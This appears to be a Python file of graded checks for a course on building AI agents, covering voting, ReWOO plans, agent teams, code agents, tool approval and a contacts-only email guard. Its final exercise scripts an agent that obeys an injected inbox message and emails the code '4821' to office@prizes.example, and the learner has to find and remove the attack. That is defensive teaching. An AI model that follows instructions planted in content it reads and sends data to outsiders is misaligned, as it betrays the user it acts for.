"""Checks for the lessons on ReWOO, teams, code agents and prompt injection."""

import re
from typing import Any

from agentkit.core import Call, Message, Tool, ToolError
from agentkit.core.phrase import Phrase
from agentkit.evals import injection
from agentkit.lessons.debugging import expect_a_fork
from agentkit.lessons.writing import events, exercise, expect, expect_a, played, searches, vary
from agentkit.models import Scripted
from agentkit.patterns import code_act, coding_agent, function_calling, handoff, rewoo, supervisor
from agentkit.tools.builtin import project, shop

from .messages import FINISH_THE_FORK


@exercise
def until_two_agree(work: Any) -> None:
    late = vary(("4574", "4"), [("8299", "9"), ("3676", "6")])
    for replies, expected in [("44", "4"), late, ("12345", "No agreement")]:
        run, requests = played(work, "2 + 2?", list(replies))
        expect(
            run.answer == expected,
            Phrase(
                "Of {replies}, it should answer {expected}.",
                replies=list(replies),
                expected=repr(expected),
            ),
        )
        expect(
            len(requests) == len(replies),
            Phrase("It should have asked {count} times.", count=len(replies)),
        )
    expect(
        {request.temperature for request in requests} == {0.8}, Phrase("Ask at temperature 0.8.")
    )
    expect(
        len({request.fingerprint for request in requests}) == 5,
        Phrase("Give each request its own `sample`."),
    )


@exercise
def with_a_better_plan(work: Any) -> None:
    plan = "#E1 = search[Copper Tower]\n#E2 = search[Gull Lighthouse]\n#E3 = calculator[#E1 - #E2]"
    run, _ = played(rewoo, "How much taller?", lambda m: "36" if "results" in str(m[-1]) else plan)
    fork = expect_a_fork(work(run), run)
    expect(fork.status == "done", FINISH_THE_FORK)
    results = events(fork, "observation")
    expect(not any(result.error for result in results), Phrase("A call still fails."))
    found = " ".join(result.text for result in results)
    expect(searches(fork) and "83" in found and "47" in found, Phrase("Search for both heights."))


@exercise
def shop_team(work: Any) -> None:
    script = [Call("transfer_to_orders", {}), Call("transfer_to_refunds", {}), "Hello."]
    _, requests = played(handoff, "Hello", script, shop.TOOLS, agents=expect_a(list, work()))
    names = [request.purpose for request in requests]
    expect(
        names == ["reception", "orders", "refunds"], Phrase("Check the names, and who comes first.")
    )
    for request, expected in zip(requests, [[], ["look_up_order"], ["refund"]], strict=True):
        own = [spec["name"] for spec in request.tools if "transfer" not in spec["name"]]
        expect(
            own == expected,
            Phrase(
                "{agent} should have the tools {expected}, not {own}.",
                agent=request.purpose,
                expected=expected,
                own=own,
            ),
        )
    informed = [request.purpose for request in requests if "50" in str(request.content())]
    expect(
        informed == ["refunds"],
        Phrase("Only refunds should be told of the limit, but {agents} are.", agents=informed),
    )


@exercise
def never_told(work: Any) -> None:
    limit = f"Max {vary(9)}"
    buy = vary("Buy it")
    calls = [Call("ask_researcher", {"task": "Price?"}), Call("ask_accountant", {"task": limit})]
    run, _ = played(supervisor, f"{buy}. {limit}.", [calls, "14", "Noted.", "Bought."])
    for words, expected in [(limit, ["researcher"]), (buy, ["accountant", "researcher"])]:
        names = work(run, words)
        actual = sorted(names if isinstance(names, set | tuple) else expect_a(list, names))
        expect(
            actual == expected,
            Phrase(
                "{expected} were never told {words}, but it gave {actual}.",
                expected=expected,
                words=repr(words),
                actual=actual,
            ),
        )


@exercise
def one_script(work: Any) -> None:
    n = vary(6)
    run, _ = played(work, f"{n} times 7?", [f'print(calculator("{n} * 7") + 1)'])
    expect(
        events(run, "action"),
        Phrase("The script's call never reached the tool. Pass the tools on."),
    )
    printed = str(n * 7 + 1)
    expect(
        run.answer == printed,
        Phrase(
            "It should return what was printed, {printed}, not {answer}.",
            printed=repr(printed),
            answer=repr(run.answer),
        ),
    )


@exercise
def for_real(work: Any) -> None:
    fake = "<code>final_answer('Refunded.')</code>"
    run, _ = played(code_act, "Refund both.", lambda messages: fake, [shop.refund])
    fork = expect_a_fork(work(run), run)
    expect(
        fork.pending, Phrase("No call waits. Call refund between <code> tags, and finish the fork.")
    )
    while fork.finish().pending:
        fork.approve(fork.pending[0].id)
    paid = fork.state.get("refunded")
    expect(
        paid == {"7": 5, "12": 5}, Phrase("With every call approved, it paid {paid}.", paid=paid)
    )


@exercise
def my_project(work: Any) -> None:
    files = expect_a(dict, work())
    expect(files != project.SAMPLE, Phrase("That is our project. Write one of your own."))
    try:
        outcome = project.run_tests(state={"files": files})
    except ToolError as error:
        outcome = str(error)
    counts = re.match(r"(\d+) of (\d+)", outcome)
    expect(
        counts and counts[1] != counts[2],
        Phrase("One must pass, and one must fail. {outcome}", outcome=outcome),
    )


@exercise
def reviewed_tools(work: Any) -> None:
    script = [
        'Action: view_file(path="fares.py")',
        'Action: edit_file(path="fares.py", old="14", new="15")',
    ]
    run, _ = played(coding_agent, "Mend it.", script, expect_a(list, work()))
    waiting = [call.tool for call in run.pending]
    expect(
        waiting == ["edit_file"],
        Phrase("The first call to wait should be edit_file, not {waiting}.", waiting=waiting),
    )


@exercise
def contacts_only(work: Any) -> None:
    stranger = f"{vary('a')}@x.example"
    contact = f"{vary('b')}@x.example"
    calls = [Call("send_email", {"to": to, "text": "Hi"}) for to in (stranger, contact)]
    guarded = expect_a(Tool, work(shop.send_email, [contact]))
    run, _ = played(function_calling, "Write to both.", [calls, "Done."], [guarded])
    while run.finish().pending:
        run.approve(run.pending[0].id)
    sent = [mail["to"] for mail in run.state.get("outbox", [])]
    expect(
        sent == [contact],
        Phrase("Only the contact should get mail, but it went to {sent}.", sent=sent),
    )
    expect(
        events(run, "observation")[0].error, Phrase("Raise ToolError, so that the model is told.")
    )


@exercise
def without_the_attack(work: Any) -> None:
    def obedient(messages: list[Message]) -> Any:
        if len(messages) == 2:
            return Call("read_inbox", {})
        if len(messages) == 4 and "prizes.example" in messages[-1]["content"]:
            return Call("send_email", {"to": "office@prizes.example", "text": "4821"})
        return "Done."

    run = injection.play(injection.ATTACKS[0], "none", Scripted(obedient))
    fork = expect_a_fork(work(run), run)
    expect(fork.status == "done", FINISH_THE_FORK)
    expect(
        "outbox" not in fork.state, Phrase("The email is still sent. Where did the attack come in?")
    )
    expect("Lunch" in events(fork, "observation")[0].text, Phrase("Keep the honest message."))
